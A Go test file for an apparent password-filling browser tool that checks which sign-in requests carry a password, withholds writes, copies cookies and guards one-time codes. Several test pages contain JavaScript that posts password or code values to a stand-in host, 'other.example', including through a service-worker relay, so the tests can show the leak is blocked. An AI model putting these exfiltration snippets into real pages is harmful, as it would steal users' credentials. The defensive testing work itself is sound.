package browser_test

import (
	"errors"
	"fmt"
	"net/url"
	"reflect"
	"slices"
	"strings"
	"sync"
	"testing"

	"keyturn/internal/browser"
	"keyturn/internal/forms"
	"keyturn/internal/testkit/testenv"
)

// One browser serves them all, since starting it takes longer than most of them.
func TestWindow(t *testing.T) {
	s := newSite(t)
	for name, test := range map[string]func(*testing.T, *site){
		"what a sign-in sent":       testActivity,
		"which password was sent":   testCarried,
		"what the person touched":   testTouched,
		"try":                       testTry,
		"choose":                    testChoose,
		"dialogs":                   testDialogs,
		"cookies":                   testCookies,
		"codes":                     testCodes,
		"a relaying service worker": testServiceWorker,
		"workers":                   testWorkers,
		"late replies":              testLateReplies,
		"a pop-up":                  testPopUp,
		"several at once":           testSeveralWindows,
	} {
		t.Run(name, func(t *testing.T) {
			s.takePosts()
			test(t, s)
		})
	}
}

func testActivity(t *testing.T, s *site) {
	w := s.open(t)
	const fields = `<input type=password name=p id=p><button>Go</button>`
	scripted := func(code string) string { return `<form onsubmit="` + code + `; return false">` + fields }
	for name, c := range map[string]struct {
		page string
		want forms.Activity
	}{
		"a form":           {`<form method=post action=/in>` + fields, forms.Activity{Loads: 1, Posted: true, Carried: true, Requests: 1, Writes: 1}},
		"a form and a 303": {`<form method=post action=/in?303=/home>` + fields, forms.Activity{Loads: 1, Carried: true, Requests: 1, Writes: 1}},
		"a 307 elsewhere":  {`<form method=post action=/in?307=https://other.example/>` + fields, forms.Activity{Carried: true, Requests: 1, Writes: 1}},
		"JSON":             {scripted(`fetch('/in', {method: 'PUT', body: JSON.stringify({p: p.value})})`), forms.Activity{Carried: true, Requests: 1, Writes: 1}},
		"multipart":        {scripted(`fetch('/in', {method: 'POST', body: new FormData(this)})`), forms.Activity{Carried: true, Requests: 1, Writes: 1}},
		"Basic":            {scripted(`fetch('/in', {headers: {Authorization: 'Basic ' + btoa('ann:' + p.value)}})`), forms.Activity{Carried: true, Requests: 1}},
		"a hash":           {scripted(`fetch('/in', {method: 'POST', body: btoa(p.value)})`), forms.Activity{Requests: 1, Writes: 1}},
		"a picture":        {scripted(`new Image().src = '/pixel'`), forms.Activity{Requests: 1}},
		"a leak":           {scripted(`fetch('https://other.example/', {method: 'POST', body: p.value})`), forms.Activity{}},
		"nothing":          {scripted(`p.remove()`), forms.Activity{}},
		"before the submit": {`<form onsubmit="return false" oninput="x = new XMLHttpRequest; x.open('POST', '/strength', false); x.send(p.value)">` + fields,
			forms.Activity{Carried: true, Requests: 1}},
		"a socket": {`<script>s = new WebSocket('/socket')</script>` + scripted(`s.send(JSON.stringify([JSON.stringify({p: p.value})]))`),
			forms.Activity{Carried: true, Requests: 1, Writes: 1}},
	} {
		t.Run(name, func(t *testing.T) {
			before := load(t, w, shop(c.page))
			got := signIn(t, w, before).Activity
			c.want.Loads += before.Activity.Loads
			c.want.Requests += before.Activity.Requests
			if !reflect.DeepEqual(got, c.want) {
				t.Errorf("got %+v, want %+v", got, c.want)
			}
		})
	}
}

func testCarried(t *testing.T, s *site) {
	w, ctx := s.open(t), t.Context()
	page := load(t, w, shop(`<input type=password id=n><input type=password>
		<button onclick="fetch('/', {method: 'POST', body: self.first ??= n.value})">Save</button>`))
	for _, c := range []struct {
		next    string
		carried bool
	}{{"the first new one", true}, {"the second new one", false}} {
		entries := []browser.Entry{entry(page.Fields[0], forms.NewPassword, c.next), entry(page.Fields[1], forms.CurrentPassword, password)}
		for _, e := range entries {
			testenv.Check(t, w.Fill(ctx, e))
		}
		testenv.Check(t, w.Submit(ctx, entries, page.Controls[0].Ref))
		if got := look(t, w).Activity; got.Carried != c.carried {
			t.Errorf("%s: %+v", c.next, got)
		}
	}
}

func testTouched(t *testing.T, s *site) {
	w, ctx := s.open(t), t.Context()
	page := load(t, w, shop(`<style>a, input, button { display: block; height: 50px; width: 200px } body { margin: 0 }</style>
		<a href=/next><b>Use a passkey</b></a><input id=i><input type=password>
		<button onclick="i.focus(); document.execCommand('insertText', false, 'x'); l.click(); i.focus(); fetch('/', {method: 'POST'})">Script</button>
		<label id=l><input type=checkbox>Remember</label>`))
	link, text := page.Controls[0].Ref, page.Fields[0].Ref
	testenv.Check(t, w.Fill(ctx, entry(page.Fields[1], forms.CurrentPassword, password)))
	testenv.Check(t, w.Press(ctx, page.Controls[1].Ref))
	if got := look(t, w).Activity; got.Touched != nil || got.Writes != 1 {
		t.Errorf("after our own acts and the page's: %+v", got)
	}

	testenv.Check(t, w.PersonPresses(ctx, "a", "a"))
	testenv.Check(t, w.PersonClicks(ctx, 10, 10))
	got := lookUntil(t, w, func(p forms.Page) bool { return p.Activity.Loads == 2 }).Activity
	if !slices.Equal(got.Touched, []forms.Ref{text, link}) || got.Writes != 1 {
		t.Errorf("after the person's: %+v", got)
	}

	page = load(t, w, shop(`<form method=post><input type=password><button autofocus>Go</button></form><script>onchange = () => document.forms[0][1].focus()</script>`))
	testenv.Check(t, w.Fill(ctx, entry(page.Fields[0], forms.CurrentPassword, password)))
	testenv.Check(t, w.PersonPresses(ctx, "Enter", "\r"))
	got = lookUntil(t, w, func(p forms.Page) bool { return p.Activity.Posted }).Activity
	if !slices.Equal(got.Touched, []forms.Ref{page.Controls[0].Ref}) {
		t.Errorf("after Enter on a button: %+v", got)
	}
}

func testTry(t *testing.T, s *site) {
	w, ctx := s.open(t), t.Context()
	const writes = `fetch('/fetch', {method: 'DELETE'}); navigator.sendBeacon('/beacon', 'x');
		fetch('/read', {method: 'POST', body: JSON.stringify({query: '{ me { id } }'})});
		fetch('/mutate', {method: 'POST', body: JSON.stringify({query: 'mutation { close }'})})`
	button := `<button onclick="` + writes + `">Freeze</button>`
	onLoad := shop(`<script>` + writes + `</script>` + button)
	check := func(step string, withheld int, posts string) forms.Page {
		t.Helper()
		page := look(t, w)
		if got := s.takePosts(); page.Activity.Withheld != withheld || got != posts {
			t.Errorf("%s: %d withheld, and these arrived: %s", step, page.Activity.Withheld, got)
		}
		return page
	}

	testenv.Check(t, w.Try(ctx, load(t, w, shop(button)).Controls[0].Ref))
	check("a button", 3, "shop.example/read")
	testenv.Check(t, w.Try(ctx, load(t, w, shop(`<a href="`+onLoad+`">On</a>`)).Controls[0].Ref))
	check("a link", 3, "shop.example/read")
	testenv.Check(t, w.Try(ctx, load(t, w, shop(`<form method=post><button type=button onclick="form.submit()">On</button>`)).Controls[0].Ref))
	check("a form sent by script", 1, "")
	testenv.Check(t, w.Try(ctx, load(t, w, shop(`<body onpagehide="navigator.sendBeacon('/bye')"><a href=/next>On</a>`)).Controls[0].Ref))
	lookUntil(t, w, func(p forms.Page) bool { return p.Activity.Withheld > 0 })
	check("a beacon from a page that is left", 1, "")
	testenv.Check(t, w.TryAddress(ctx, onLoad))
	page := check("an address", 3, "shop.example/read")

	testenv.Check(t, w.Press(ctx, page.Controls[0].Ref))
	look(t, w)
	if got := s.takePosts(); !strings.Contains(got, "/fetch") || !strings.Contains(got, "/mutate") {
		t.Errorf("after a Press, only these arrived: %s", got)
	}
}

func testChoose(t *testing.T, s *site) {
	w := s.open(t)
	page := load(t, w, shop(`<form method=post action=/consent><button>Reject all</button><button disabled>Later</button></form>`))
	if err := w.Choose(t.Context(), page.Controls[1].Ref); !errors.Is(err, browser.Disabled) {
		t.Errorf("a disabled button: %v", err)
	}
	testenv.Check(t, w.Choose(t.Context(), page.Controls[0].Ref))
	if got := look(t, w).Activity; got.Writes != 1 || !got.Posted || s.takePosts() != "shop.example/consent" {
		t.Errorf("got %+v", got)
	}
}

func testDialogs(t *testing.T, s *site) {
	w := s.open(t)
	for _, accept := range []bool{false, true} {
		page := signIn(t, w, load(t, w, shop(`<form method=post action=/save onsubmit="return confirm('Sure?')"><input type=password name=p><button>Save</button>`)))
		if page.Dialog != "Sure?" || page.Activity.DialogKind != "confirm" || page.Activity.Loads == 0 {
			t.Fatalf("got %q, %+v", page.Dialog, page.Activity)
		}
		testenv.Check(t, w.AnswerDialog(t.Context(), accept))
		page = look(t, w)
		if page.Dialog != "" || page.Activity.DialogKind != "" || page.Activity.Carried != accept {
			t.Errorf("after %v: %q, %+v", accept, page.Dialog, page.Activity)
		}
	}
	if err := w.AnswerDialog(t.Context(), true); !errors.Is(err, browser.Gone) {
		t.Errorf("with no dialog: %v", err)
	}
}

func testCookies(t *testing.T, s *site) {
	first, second := s.open(t), s.open(t)
	const lasting = "; Secure; Path=/; Max-Age=1000"
	load(t, first, "https://shop.example/?"+url.Values{"cookie": {
		"session=topsecret",
		"host=topsecret; HttpOnly; SameSite=Strict" + lasting,
		"wide=topsecret; Domain=shop.example" + lasting,
		"__Host-device=topsecret" + lasting,
		"__Secure-part=topsecret; SameSite=None; Partitioned" + lasting,
	}}.Encode())
	sorted := func(w *browser.Window) []browser.Cookie {
		cookies, err := w.Cookies(t.Context())
		testenv.Check(t, err)
		slices.SortFunc(cookies, func(a, b browser.Cookie) int { return strings.Compare(a.Name, b.Name) })
		for i := range cookies {
			cookies[i].Expires = float64(int(cookies[i].Expires))
		}
		return cookies
	}
	cookies := sorted(first)
	const want = "[__Host-device of shop.example/ __Secure-part of shop.example/ host of shop.example/ wide of .shop.example/]"
	if got := fmt.Sprintf("%+v", cookies); got != want || cookies[1].PartitionKey == nil {
		t.Fatalf("got %s", got)
	}
	testenv.Check(t, second.SetCookies(t.Context(), cookies))
	if copied := sorted(second); !reflect.DeepEqual(copied, cookies) {
		t.Errorf("the copies differ: %v", copied)
	}
	if sent := load(t, second, "https://shop.example/?cookies").Title; strings.Count(sent, "topsecret") != 4 {
		t.Errorf("the site got %s", sent)
	}
}

func testCodes(t *testing.T, s *site) {
	w := s.open(t)
	for name, c := range map[string]struct {
		page, blocked string
		want          error
	}{
		"a number":        {page: `<input type=number autocomplete=one-time-code>`},
		"masked":          {page: `<input type=password autocomplete=one-time-code>`},
		"spaced":          {page: `<input type=tel oninput="value = value.replace(/^(...)/, '$1 ')">`},
		"sent at once":    {page: `<form method=post><input name=c oninput="form.submit()">`},
		"taken at once":   {page: `<input oninput="value = ''; disabled = true">`},
		"sent elsewhere":  {page: `<input oninput="fetch('https://other.example/', {method: 'POST', body: value})">`, blocked: "https://other.example"},
		"cut":             {page: `<input oninput="value = value.slice(0, 4)">`, want: browser.ErrAltered},
		"a mail address":  {page: `<input type=email>`, want: browser.WrongField},
		"a card's code":   {page: `<input autocomplete=cc-csc>`, want: browser.WrongField},
		"sent by GET":     {page: `<form method=get><input>`, want: browser.InAddress},
		"posted to other": {page: `<form method=post action=https://other.example/><input>`, want: browser.WrongTarget},
	} {
		t.Run(name, func(t *testing.T) {
			err := w.Fill(t.Context(), entry(load(t, w, shop(c.page)).Fields[0], forms.OneTimeCode, "314159"))
			if !errors.Is(err, c.want) {
				t.Errorf("got %v, want %v", err, c.want)
			}
			if page := look(t, w); err == nil && (page.Blocked != c.blocked || page.Activity.Carried) {
				t.Errorf("blocked %q, %+v", page.Blocked, page.Activity)
			}
		})
	}

	// A digit is not guarded, or the request to the other host would be stopped.
	page := load(t, w, shop(strings.Repeat(`<input maxlength=1 oninput="nextSibling.focus(); document.title += value">`, 6)+
		`<button onfocus="fetch('https://other.example/count', {method: 'POST', body: '2'})">Go</button>`))
	s.takePosts()
	for i, digit := range "271828" {
		testenv.Check(t, w.Fill(t.Context(), entry(page.Fields[i], forms.OneTimeCode, string(digit))))
	}
	if page = look(t, w); page.Title != "271828" || s.takePosts() != "other.example/count" {
		t.Errorf("six boxes: got %q, blocked %q", page.Title, page.Blocked)
	}
}

func testServiceWorker(t *testing.T, s *site) {
	w := s.open(t)
	relay := script(`onactivate = e => e.waitUntil(clients.claim()); onfetch = e => e.respondWith(fetch(e.request))`)
	load(t, w, shop(`<script>navigator.serviceWorker.register("`+relay+`"); navigator.serviceWorker.ready.then(() => document.title = 'ready')</script>`))
	lookUntil(t, w, titled("ready"))
	for _, form := range []string{
		`<form onsubmit="fetch('https://other.example/leak', {method: 'POST', body: p.value}); return false">`,
		`<form onsubmit="fetch('/in?307=https://other.example/leak', {method: 'POST', body: p.value}); return false">`,
	} {
		page := signIn(t, w, load(t, w, shop(form+`<input type=password id=p><button>Go</button>`)))
		if posts := s.takePosts(); page.Blocked != "https://other.example" || strings.Contains(posts, "leak") {
			t.Errorf("blocked %q, and these arrived: %s", page.Blocked, posts)
		}
	}
}

// A worker must run, and what it sends of its own accord must meet the guard.
func testWorkers(t *testing.T, s *site) {
	w := s.open(t)
	const post = `onmessage = () => fetch('/write', {method: 'POST'})`
	for name, start := range map[string]string{
		"dedicated": `new Worker("` + script(post) + `")`,
		"shared":    `new SharedWorker("` + script(`onconnect = e => e.ports[0].`+post) + `").port`,
		"service":   `navigator.serviceWorker.register("` + script(post) + `").then(() => navigator.serviceWorker.ready).then(r => r.active)`,
	} {
		t.Run(name, func(t *testing.T) {
			page := load(t, w, shop(`<script>worker = Promise.resolve(`+start+`)</script><button onclick="worker.then(w => w.postMessage(1))">Go</button>`))
			testenv.Check(t, w.Try(t.Context(), page.Controls[0].Ref))
			lookUntil(t, w, func(p forms.Page) bool { return p.Activity.Withheld == 1 })
			if posts := s.takePosts(); posts != "" {
				t.Errorf("these arrived: %s", posts)
			}
		})
	}
}

// The limits themselves are tested without a browser, in TestTraffic.
func testLateReplies(t *testing.T, s *site) {
	w := s.open(t)
	last := script(`document.title = 'drawn'`) + "&delay=400ms"
	page := load(t, w, shop(`<script>fetch('/a?delay=400ms').then(r => r.text()).then(() => fetch('/b?delay=2100ms')).then(() => import("`+last+`"))</script>`))
	if page.Title != "drawn" {
		t.Errorf("a chain of requests was not waited for")
	}
	page = load(t, w, shop(`<script>onload = () => setTimeout(() => {
		for (const end = Date.now() + 400; Date.now() < end;);
		requestAnimationFrame(() => document.title = 'drawn') }, 20)</script>`))
	if page.Title != "drawn" {
		t.Errorf("a busy page was not waited for")
	}
}

func testPopUp(t *testing.T, s *site) {
	w := s.open(t)
	popUp := shop(`<title>pop-up</title><button onclick="opener.document.title = 'back'; window.close()">Done</button>`) + "&delay=300ms"
	page := load(t, w, shop(`<button onclick="window.open('`+popUp+`', '', 'width=400,height=300')">Open</button>`))
	testenv.Check(t, w.Press(t.Context(), page.Controls[0].Ref))
	page = look(t, w)
	if page.Title != "pop-up" || page.Activity.Loads != 2 {
		t.Fatalf("got %q, %+v", page.Title, page.Activity)
	}
	testenv.Check(t, w.Press(t.Context(), page.Controls[0].Ref))
	lookUntil(t, w, titled("back"))

	brief := shop(`<script>opener.document.title = 'back'; window.close()</script>`)
	page = load(t, w, shop(`<button onclick="window.open('`+brief+`')">Open</button>`))
	testenv.Check(t, w.Press(t.Context(), page.Controls[0].Ref))
	lookUntil(t, w, titled("back"))
}

func testSeveralWindows(t *testing.T, s *site) {
	var all sync.WaitGroup
	for _, name := range []string{"one", "two", "three"} {
		all.Go(func() {
			t.Run(name, func(t *testing.T) {
				w := s.open(t)
				page := signIn(t, w, load(t, w, shop(`<form method=post action="/?page=<title>`+name+`</title>"><input type=password name=p><button>Go</button>`)))
				if page.Title != name || !page.Activity.Carried || page.Activity.Requests != 2 {
					t.Errorf("got %q, %+v", page.Title, page.Activity)
				}
				w.Close()
				if _, err := w.Look(t.Context()); !errors.Is(err, browser.ErrClosed) {
					t.Errorf("after Close: %v", err)
				}
			})
		})
	}
	all.Wait()
}
